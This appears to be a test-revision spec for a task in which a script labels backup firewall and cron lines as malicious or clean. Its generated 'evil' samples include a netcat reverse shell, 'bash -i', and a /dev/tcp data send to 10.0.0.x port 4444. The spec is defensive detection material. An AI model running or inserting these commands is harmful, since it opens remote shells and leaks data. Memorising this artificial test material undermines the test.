format: 1
made_for: sha256:b8cd0c2a19133cc8e410dc7a566cd16467fbf216f8e5f51e7b097119a5ae9e76
reason: The folder and file names of the corpus told the labels. The filter now runs on mixed folders of fresh files
  with neutral names that cover all three rules, other subnets and harmless look-alikes. The cron check accepted
  only one spelling of the entry. It now accepts the usual ways of starting the script and redirecting its output,
  and ignores commented lines.
remove_tests:
- test_adversarial_corpus_evil
- test_adversarial_corpus_clean
add_tests: |
  import json
  import os
  import random
  import subprocess

  def test_filter_on_fresh_backups(tmp_path):
      r = random.randint
      management, anywhere = "198.51.100.0/24", "0.0.0.0/0"

      def rules(source, port, allow=True):
          return [f"ufw {'allow' if allow else 'deny'} from {source} to any port {port}",
                  f"iptables -A INPUT -p tcp --dport {port} -s {source} -j {'ACCEPT' if allow else 'DROP'}"]

      def cron(command):
          return f"{r(0, 59)} {random.choice(['*', r(0, 23)])} * * * {command}"

      for _ in range(2):
          private = f"10.{r(0, 255)}.{r(0, 255)}.0/24"
          evil = [line for port in (22, 3306, 5432) for line in rules(anywhere, port)]
          evil += [line for source in (private, "203.0.113.0/24", "192.0.2.0/24", f"198.51.{r(101, 200)}.0/24") for line in rules(source, 22)]
          evil += [cron(f"nc -e /bin/sh 10.0.0.{r(1, 254)} 4444"), cron("bash -i"), cron(f"cat /etc/hostname > /dev/tcp/10.0.0.{r(1, 254)}/4444")]
          clean = rules(management, 22) + rules(management, 5432) + rules(private, 3306) + rules(anywhere, 22, allow=False)
          clean += [line for port in (80, 443, 2222) for line in rules(anywhere, port)]
          clean += [cron("/usr/bin/backup.sh"), cron("bash /usr/local/bin/rotate.sh"), cron("/usr/bin/sync.sh > /dev/null")]
          cases = [(line, "evil") for line in evil] + [(line, "clean") for line in clean]
          random.shuffle(cases)
          folder = tmp_path / os.urandom(4).hex()
          folder.mkdir()
          (folder / "notes.txt").write_text(evil[0] + "\n")
          expected = {}
          for line, label in cases:
              name = f"backup_{os.urandom(5).hex()}.conf"
              lines = [line] + random.sample(clean, r(0, 2))
              random.shuffle(lines)
              (folder / name).write_text("\n".join(lines) + "\n")
              expected[name] = label
          run = subprocess.run(["python3", "/home/user/restore_filter.py", str(folder)], capture_output=True, text=True, timeout=60)
          assert run.returncode == 0, run.stderr
          assert json.loads(run.stdout) == expected


  def test_cron_job_exists_and_correct():
      """An entry must run the filter at 03:15 daily and send its output to the log."""
      import re
      from pathlib import Path
      home = r"(?:/home/user/|~/|\$HOME/|\$\{HOME\}/|\./)?"
      def fits(line):
          line = re.sub(r"[\"']", "", line)
          entry = re.match(r"\s*15\s+0?3\s+\*\s+\*\s+\*\s+(.*)", line)
          return entry and re.search(
              rf"(?:^|\s){home}restore_filter\.py\s+{home}incoming_backups/?(?:\s+2>>?\s*\S+)?"
              rf"(?:\s*&?|\s+1)>>?\s*{home}backup_scan\.log(?:$|[\s;)])", entry[1])
      assert any(map(fits, Path("/home/user/backup_cron_job").read_text().splitlines())), \
          "No entry has the required schedule, command and redirection."
paths:
  unclassed_paths:
  - /app/corpus/clean
  - /app/corpus/evil
